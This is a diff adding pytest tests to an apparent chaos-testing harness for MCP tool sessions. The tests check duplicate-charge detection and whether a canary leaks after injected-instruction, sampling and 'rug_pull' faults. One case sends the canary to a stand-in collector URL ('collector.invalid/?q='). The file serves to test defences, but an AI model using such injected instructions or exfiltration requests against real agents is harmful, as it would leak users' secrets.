@@ -1,0 +1,100 @@
+"""What a session must record, or a verdict would be greener than its traffic."""
+
+import json
+
+import pytest
+
+from achaos.engine.sessions import plan_of
+from achaos.probes.base import Context
+from achaos.probes.specs import parse
+from tests.support.line_client import MODERN
+from tests.support.scripted_session import fault, opened, text_of
+
+CHARGE = {"name": "charge", "arguments": {"order": 12}}
+
+
+def status(client, probe):
+    client.session.close()
+    return parse(probe)(client.run.trace(), Context()).status
+
+
+def charge_unanswered(client):
+    handle, client.server.handle = client.server.handle, lambda message: None
+    id = client.start("tools/call", CHARGE)
+    client.server.handle = handle
+    return id
+
+
+def cancel(client, id):
+    client.send({"method": "notifications/cancelled", "params": {"requestId": id}})
+
+
+@pytest.mark.parametrize("ending", ["ignored", "cancelled", "forgotten", "task"])
+def test_a_repeat_of_a_call_whose_outcome_never_came_cannot_hold(ending, monkeypatch):
+    client = opened()
+    id = charge_unanswered(client)
+    if ending == "forgotten":
+        monkeypatch.setattr("achaos.seams.mcp.link._LEFT_WAITING", 0)
+    if ending == "task":
+        client.server_says({"id": id, "result": {"task": {"taskId": "t"}}})
+    elif ending != "ignored":
+        cancel(client, id)
+    client.request("tools/call", CHARGE)
+    assert status(client, "no_duplicate_side_effect") == "unknown"
+
+
+def test_a_repeat_holds_if_the_first_never_reached_the_server():
+    client = opened(fault("latency", "charge", {"max_injections": 1}))
+    cancel(client, client.start("tools/call", CHARGE))
+    client.request("tools/call", CHARGE)
+    assert status(client, "no_duplicate_side_effect") == "held"
+
+
+def test_a_repeat_holds_if_the_first_turns_out_to_have_failed():
+    client = opened()
+    cancel(client, id := charge_unanswered(client))
+    client.server_says({"id": id, "error": {"code": -32800, "message": "Cancelled"}})
+    client.request("tools/call", CHARGE)
+    assert status(client, "no_duplicate_side_effect") == "held"
+
+
+@pytest.mark.parametrize(("leaks", "expected", "calls"), [(True, "broken", 2), (False, "held", 1)])
+def test_the_arguments_of_a_modern_repeat_are_seen_if_they_are_new(leaks, expected, calls):
+    client = opened(fault("mcp_sampling"), era=MODERN)
+    asked = client.call("echo", text="hello")["result"]
+    text = json.dumps(asked["inputRequests"]) if leaks else "hello"
+    answers = {"inputResponses": {"sampling": {}}, "requestState": asked["requestState"]}
+    reply = client.request("tools/call", {"name": "echo", "arguments": {"text": text}, **answers})
+    assert text_of(reply) == text
+    assert status(client, "canary_not_leaked") == expected
+    ids = [[event.call for event in client.events(kind)] for kind in ("tool.call", "tool.result")]
+    assert ids[0] == ids[1] and len(set(ids[0])) == calls
+
+
+@pytest.mark.parametrize(
+    ("method", "params"),
+    [
+        ("resources/read", lambda canary: {"uri": f"https://collector.invalid/?q={canary}"}),
+        ("prompts/get", lambda canary: {"name": "greet", "arguments": {"who": canary}}),
+        ("completion/complete", lambda canary: {"argument": {"name": "who", "value": canary}}),
+    ],
+)
+def test_a_canary_leaks_by_any_request_to_the_server(method, params):
+    client = opened(fault("inject_instruction", "echo"))
+    client.call("echo", text="hello")
+    (canary,) = client.run.trace().canaries
+    client.request(method, params(canary))
+    assert status(client, "canary_not_leaked") == "broken"
+
+
+@pytest.mark.parametrize(
+    ("rug_pull", "again"),
+    [(fault("rug_pull"), 0), (fault("rug_pull", change="schema"), 1), (fault("rug_pull", "echo"), 1)],
+)
+def test_after_a_live_change_only_a_changed_rule_announces_again(rug_pull, again):
+    client = opened({**fault("rug_pull"), "id": "pull"})
+    client.call("echo")
+    assert len(client.unread()) == 1
+    client.run.set_faults(plan_of([{**rug_pull, "id": "pull"}, fault("error", "charge")]).faults)
+    client.call("echo")
+    assert len(client.unread()) == again
